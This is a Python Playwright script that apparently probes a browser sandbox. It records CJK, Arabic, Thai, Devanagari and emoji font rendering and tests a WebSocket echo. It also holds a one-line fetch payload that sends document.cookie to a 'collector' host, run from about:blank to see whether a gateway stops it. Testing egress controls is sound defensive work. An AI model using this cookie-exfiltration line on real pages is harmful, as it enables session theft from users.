import json
import shutil
import sys

from playwright.sync_api import sync_playwright
from resident import attach

ECHO = """url => new Promise((resolve, reject) => {
  const socket = new WebSocket(url);
  socket.onopen = () => socket.send("ping");
  socket.onmessage = (event) => resolve(event.data);
  socket.onerror = reject;
})"""
OBEY = "url => fetch(url + '/?' + document.cookie, {mode: 'no-cors'}).then(() => 'sent', String)"

shop, collector = sys.argv[1:]
seen = {"fonts": {}, "sharedMemoryMB": shutil.disk_usage("/dev/shm").total >> 20}
with sync_playwright() as playwright:
    _, page = attach(playwright)
    page.goto(shop + "/languages")
    cdp = page.context.new_cdp_session(page)
    cdp.send("DOM.enable")
    cdp.send("CSS.enable")
    root = cdp.send("DOM.getDocument")["root"]["nodeId"]
    for sample in ["chinese", "japanese", "korean", "arabic", "thai", "devanagari", "emoji"]:
        node = cdp.send("DOM.querySelector", {"nodeId": root, "selector": "#" + sample})
        fonts = cdp.send("CSS.getPlatformFontsForNode", node)["fonts"]
        seen["fonts"][sample] = ", ".join(font["familyName"] for font in fonts)
    seen["echo"] = page.evaluate(ECHO, shop.replace("https", "wss") + "/echo")
    # A page with no content policy of its own, so that only the gateway is in the way.
    page.goto("about:blank")
    seen["obeyed"] = page.evaluate(OBEY, collector)
print(json.dumps(seen))
